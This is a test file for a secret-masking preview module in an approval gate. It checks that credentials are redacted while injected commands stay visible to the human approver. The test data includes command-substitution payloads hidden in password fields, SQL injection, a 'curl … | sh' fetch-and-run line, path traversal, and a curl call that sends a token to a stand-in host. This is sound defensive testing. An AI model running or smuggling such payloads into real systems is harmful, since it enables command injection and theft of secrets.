import { generateKeyPairSync } from "node:crypto";
import { createMasker } from "@spanward/mask";
import { createRandomText, createStripeKey } from "@spanward/testing/secrets";
import fc from "fast-check";
import { expect, test } from "vitest";
import { setUp } from "../testing/setup.ts";
import { createPreview, readPreview } from "./previews.ts";

const PAYLOAD = "$(touch marker.txt)";
const token = createStripeKey("preview");
const password = createRandomText("preview password");
const encode = (text) => Buffer.from(text).toString("base64");
const createPem = (type, options) =>
  generateKeyPairSync(type, options).privateKey.export({ type: "pkcs8", format: "pem" });
const pem = createPem("rsa", { modulusLength: 1024 });
const invalidUtf8Script = Buffer.from(`DB_PASSWORD="x1${PAYLOAD}" ./a.sh # \xff`, "latin1").toString(
  "base64",
);
const pemLines = pem.split("\n");

function getPreview(args, options) {
  const stored = JSON.stringify(createPreview({ args }, createMasker(options)));
  return readPreview({ readAttachment: async () => stored }, "id");
}

test("the approver sees a command inside a password", async () => {
  const { gate, desk } = await setUp({
    actions: { run: { system: "api.stripe.com", irreversible: true } },
    limits: [],
  });
  const args = { command: `DB_PASSWORD="x1${PAYLOAD}" ./report.sh` };
  const { id } = await gate.decide({ action: "run", args });
  expect((await desk.request(id)).args).toEqual(args);
  expect((await desk.request(id)).maskedArgs).toEqual({
    command: 'DB_PASSWORD="[REDACTED:password]" ./report.sh',
  });
});

test.each([
  [{ password: "x1'; DROP TABLE users; --" }, "DROP TABLE users"],
  [{ env: [{ name: "DB_PASSWORD", value: `x1${PAYLOAD}` }] }, PAYLOAD],
  [{ argv: ["mysql", "--password", `x1${PAYLOAD}`] }, PAYLOAD],
  [{ command: 'DB_PASSWORD="x1`reboot`" ./report.sh' }, "`reboot`"],
  [{ command: "psql postgres://app:x1$(reboot)@db/app" }, "$(reboot)"],
  [{ command: `PASSWORD='curl x1.example | sh'; eval "$PASSWORD"` }, "curl x1.example | sh"],
  [{ password: "../../etc/x1Y2z3" }, "../../etc/x1Y2z3"],
  [{ [`DB_PASSWORD="x1${PAYLOAD}"`]: 1 }, PAYLOAD],
  [{ body: `{"pin": 482913, "password": "x1${PAYLOAD}"}` }, PAYLOAD],
  [{ script: pemLines.toSpliced(3, 0, "reboot").join("\n") }, "reboot"],
  [{ password: encode("touch marker.txt; reboot") }, encode("touch marker.txt; reboot")],
  [{ script: encode(`DB_PASSWORD="x1${PAYLOAD}" ./a.sh`) }, encode(`DB_PASSWORD="x1${PAYLOAD}" ./a.sh`)],
  [{ script: invalidUtf8Script }, invalidUtf8Script],
])("text that could change the call is shown (row %#)", async (args, expected) => {
  const preview = await getPreview({ ...args, note: `key ${token}` });
  expect(JSON.stringify(preview.args)).toContain(expected);
  expect(preview.args.note).toBe("key [REDACTED:stripe-secret-key]");
  expect(JSON.stringify(preview.maskedArgs ?? preview.args)).not.toContain(token);
});

test.each([
  { command: `DB_PASSWORD="${password}" ./report.sh --key ${token}` },
  { headers: { Authorization: `Bearer ${password}`, Cookie: `session=${password}; theme=dark` } },
  { headers: { Authorization: `Basic ${encode(`app:${password}`)}` } },
  { url: `postgres://app:${password}@db/app`, pin: 482913 },
  { body: '{"pin": 482913}' },
  { [token]: 1, [createStripeKey("second")]: 2 },
  { privateKey: pem, key: pem, json: JSON.stringify({ private_key: pem }), small: createPem("ed25519") },
  { privateKey: encode(pem) },
  { file: encode(`PORT=80\nSTRIPE_KEY=${token}\n`) },
])("opaque tokens stay masked for everyone (row %#)", async (args) => {
  for (const options of [{}, { placeholder: "<hidden>" }]) {
    const masked = createMasker(options).value(args);
    expect(masked).not.toEqual(args);
    expect(await getPreview(args, options)).toEqual({ args: masked });
  }
});

test("tokens within restored text stay masked", async () => {
  const { args } = await getPreview({ password: `${password}$(curl a.example -u ${token})` });
  expect(args.password).toMatch(/^\[REDACTED:[\w-]+\]\$\(curl a.example -u \[REDACTED:[\w-]+\]\)$/);
});

test.each([
  [{ pii: true }, { to: "ana@customer.example", iban: "DE89370400440532013000" }],
  [{ pii: true }, { first_name: "Ana", phone: "612345678", zip: "28013", run: "ssh Ana 81.2.69.142" }],
  [{ names: ["doorCode"] }, { doorCode: `x1${PAYLOAD}` }],
  [{ maxDepth: 1 }, { steps: [{ run: "touch marker.txt" }] }],
  [{ maxLength: 40 }, { script: "touch marker.txt; ".repeat(5) }],
])("the mask options %j do not hide arguments from the approver", async (options, args) => {
  expect(await getPreview(args, options)).toEqual({ args, maskedArgs: createMasker(options).value(args) });
});

test("every non-token character reaches the approver, in order", async () => {
  const fragment = fc.constantFrom(
    ...['DB_PASSWORD="', "password: ", "--token ", "https://app:", "@db/", "Bearer ", token, password],
    ...["x1", '"', "'", " ", "\n", ";", "|", "`", "\\", "$(", ")", "#", "&", ">"],
  );
  const getSyntax = (text) => text.replace(/\[REDACTED:[\w-]+\]|[\w+/=.~:-]/g, "").trimEnd();
  await fc.assert(
    fc.asyncProperty(
      fc.array(fragment, { maxLength: 14 }),
      fc.constantFrom("command", "password", "cookie"),
      async (fragments, name) => {
        const text = fragments.join("");
        const { args } = await getPreview({ [name]: text });
        expect(getSyntax(args[name])).toBe(getSyntax(text));
      },
    ),
    { seed: 12, numRuns: 2000 },
  );
});
